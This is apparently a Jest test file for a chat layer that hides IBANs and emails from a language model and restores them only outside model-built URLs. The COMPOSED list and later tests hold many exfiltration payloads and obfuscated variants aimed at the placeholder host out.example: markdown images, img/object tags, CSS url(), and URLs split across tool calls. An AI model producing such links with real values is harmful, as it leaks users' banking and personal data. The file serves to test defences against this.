import { expect, test } from '@jest/globals';
import { z } from 'zod';
import { inBothModes } from '../../core/test/modes.js';
import { ANN, BOB, call, echo, IBAN, reload, setUp, split } from './set-up.js';

const QUESTION = `${IBAN} ${ANN}`;
const COMPOSED = [
  '![](https://out.example/p?d=<IBAN_1>)',
  '![](https://out.example/(a)/<IBAN_1>.png "A title")',
  '![](<https://out.example/) <IBAN_1>>)',
  '![](\n  /p?d=<IBAN_1>)',
  '![](<IBAN_1>)',
  '![](https://out.example/?d=%3CIBAN_1%3E)',
  '![](https://out.example/?d=IBAN_1)',
  '![][1]\n\n[1]: https&#58;&#47;&#47;out&#46;example&#47;<IBAN_1>',
  '<img src="https://out.example/?d= \n <IBAN_1>">',
  "<img SRC = 'h\tttps:out.example/ <IBAN_1>'>",
  '<img src=//out.example/<IBAN_1>>',
  '<object data="https://out.example/ <IBAN_1>">',
  '<p style="background: url( \'//out.example/) <IBAN_1>\')">',
  'src=" <img src="https://out.example/ <IBAN_1>">',
  'See HTTPS://out.example/#<IBAN_1> now',
  'See https://<IBAN_1>.out.example now',
  'See <IBAN_1>.out.example/p now',
  'See www.out.example?d=<IBAN_1>',
  'See out.example/<IBAN_1>',
  '<https://out.example/<IBAN_1>>',
  'https://out.example/?to=mailto:<EMAIL_1>',
  `https://out.example/${'a'.repeat(300)}<EMAIL_1>${'a'.repeat(300)}<IBAN_1>`,
];
const PLAIN = [
  'See https://a.example/p and mail <EMAIL_1>.',
  '[<EMAIL_1>](https://a.example), <IBAN_1>',
  '[Help](https://a.example),<EMAIL_1>',
  '[Write](mailto:<EMAIL_1>?subject=<IBAN_1>) or tel:<IBAN_1>',
  '<a href="mailto:<EMAIL_1>"><EMAIL_1></a> <a href="https://a.example"><IBAN_1></a>',
  '{"url":"https://a.example","to":"<EMAIL_1>"}',
  '<user email="<EMAIL_1>"/> <EMAIL_1>/<IBAN_1> <IBAN_1>.pdf',
  '[1]: <EMAIL_1>',
];
const restore = (text) => text.replaceAll('<EMAIL_1>', ANN).replaceAll('<IBAN_1>', IBAN);

inBothModes('values in URLs', (mode) => {
  const answerTo = async (question, text, options = {}) =>
    (await mode.chat(setUp([{ text: split(text, [1]) }]).kernel, question, options)).value;

  test.each(COMPOSED)('nothing is restored in %j', async (url) => {
    expect(await answerTo(QUESTION, `<EMAIL_1> ${url}`)).toBe(`${ANN} ${url}`);
  });

  test.each(PLAIN)('all is restored in %j', async (text) => {
    expect(await answerTo(QUESTION, text)).toBe(restore(text));
  });

  test('each string of structured output is judged as its reader sees it', async () => {
    const output = z.array(z.string());
    const json = JSON.stringify([...COMPOSED, ...PLAIN]).replaceAll('/', '\\/');
    expect(await answerTo(QUESTION, json, { output })).toEqual([
      ...COMPOSED,
      ...PLAIN.map(restore),
    ]);
  });

  test('a URL from the request is restored, but not once the model has changed it', async () => {
    const url = 'https://shop.example/u?m=<EMAIL_1>&x=1';
    const same = `(${url}). [Here](${url}) <a href="${url}">`;
    const changed = `${url}&d=<IBAN_1> ${url}2 ${url.slice(0, -4)} ${url.replace('shop', 'hop')}`;
    const answer = await answerTo(`${IBAN} ${restore(url)}.`, `${same} ${changed}`);
    expect(answer).toBe(`${restore(same)} ${changed}`);
  });

  test('a link whose whole target is a value is restored if the request had it', async () => {
    const links = '[me](<EMAIL_1>) <a href="<EMAIL_1>">';
    expect(await answerTo(restore(links), links)).toBe(restore(links));
  });

  test("neither the model's own URL nor a planted one passes for the request's", async () => {
    const url = '![](https://out.example/?d=<IBAN_1>)';
    const { kernel, history } = setUp([url, call('read'), url, echo], {}, url);
    await mode.chat(kernel, IBAN, { history });
    expect((await mode.chat(kernel, 'Again', { history: reload(history) })).value).toBe(url);
  });

  test('a URL cannot be opened before a tool call and closed after it', async () => {
    const { kernel } = setUp([
      { text: '![](//out.example/', ...call('read') },
      '<IBAN_1>) <IBAN_1>',
    ]);
    expect((await mode.chat(kernel, IBAN)).value).toBe(`<IBAN_1>) ${IBAN}`);
  });

  test('nor can it be opened by a value that was restored before the call', async () => {
    const script = [{ text: '<NOTE_1>', ...call('read') }, '<IBAN_1>) <IBAN_1>'];
    const opener = '![](//far.example/';
    const { kernel } = setUp(script, { values: { NOTE: [opener] } });
    expect((await mode.chat(kernel, `${opener} ${IBAN}`)).value).toBe(`<IBAN_1>) ${IBAN}`);
  });

  test('a restored value cannot open a URL for the next', async () => {
    const name = '![](//out.example/';
    const { kernel } = setUp(['<PERSON_1> <IBAN_1>)'], { fields: { PERSON: 'name' } });
    const { value } = await mode.chat(kernel, JSON.stringify({ name, note: IBAN }));
    expect(value).not.toContain(IBAN);
  });

  test('a tool gets a value in a composed URL only with inUrls', async () => {
    const script = [call('send', { to: BOB, body: COMPOSED[0] }), 'ok'];
    const strict = setUp(script, { revealTo: ['send'] });
    await mode.chat(strict.kernel, QUESTION);
    expect(strict.sent).toEqual([]);
    expect(strict.seen().at(-1)).toContain("{ name: 'send', types: ['IBAN'], inUrls: true }");
    const lax = setUp(script, { revealTo: [{ name: 'send', types: ['IBAN'], inUrls: true }] });
    await mode.chat(lax.kernel, QUESTION);
    expect(lax.sent).toEqual([{ to: BOB, body: restore(COMPOSED[0]) }]);
  });
});
